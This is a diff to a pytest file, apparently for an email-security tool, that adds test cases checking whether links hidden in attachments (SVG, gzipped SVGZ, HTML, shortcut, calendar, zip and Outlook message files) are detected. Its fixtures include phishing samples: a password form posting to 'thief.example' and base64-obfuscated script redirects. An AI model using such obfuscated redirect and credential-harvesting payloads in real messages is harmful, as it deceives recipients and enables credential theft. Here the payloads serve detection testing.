@@ -1,6 +1,7 @@
 """Links and messages inside attached files, and Outlook's formats."""
 
 import base64
+import gzip
 import io
 import struct
 import sys
@@ -39,6 +40,8 @@ PAGE = f'<form action="{URL}"><input type="password"></form>'
         ("a.svg", b"<svg><script><![CDATA[location='https://thief' + '.example/\\x69n']]></script></svg>"),
         ("a.html", b"<script>location=atob('%b')</script>" % base64.b64encode(URL.encode())),
         ("a.html", b"<script>document.write(atob('%b'))</script>" % base64.b64encode(PAGE.encode())),
+        ("a.svg", f'<svg xmlns:x="http://www.w3.org/1999/xlink"><a x:href="{URL}"><rect/></a></svg>'.encode()),
+        ("a.svgz", gzip.compress(f'<svg><a href="{URL}"><rect/></a></svg>'.encode())),
         ("a.url", f"[InternetShortcut]\r\nURL={URL}\r\n".encode()),
         ("a.ics", f"BEGIN:VEVENT\nLOCATION:{URL}\nEND:VEVENT\n".encode()),
         ("a.zip", zipped({"inner.zip": zipped({"a.html": PAGE})})),
@@ -80,12 +83,21 @@ def msg_streams(subject: str, **more) -> dict:
 
 @pytest.mark.parametrize(
     ("name", "data"),
-    [("a.eml", mail(URL)), ("a.zip", zipped({"a.eml": mail(URL)})), ("a.bin", compound_file(msg_streams("Notice")))],
-    ids=["eml", "zip", "msg"],
+    [
+        ("a.eml", mail(URL)),
+        ("report", mail(URL)),
+        ("a.zip", zipped({"a.eml": mail(URL)})),
+        ("a.bin", compound_file(msg_streams("Notice"))),
+    ],
+    ids=["eml", "no extension", "zip", "msg"],
 )
 def test_reported_messages_are_read(name, data):
     [attached] = carrying(name, data).attached_messages
     assert (attached.subject, hosts(attached)) == ("Notice", ["thief.example"])
+
+
+def test_a_patch_is_not_a_reported_message():
+    assert not carrying("a.patch", b"From 1a2b Mon Sep 17 00:00:00 2001\n" + mail("diff")).attached_messages
 
 
 def test_a_digest_holds_messages():
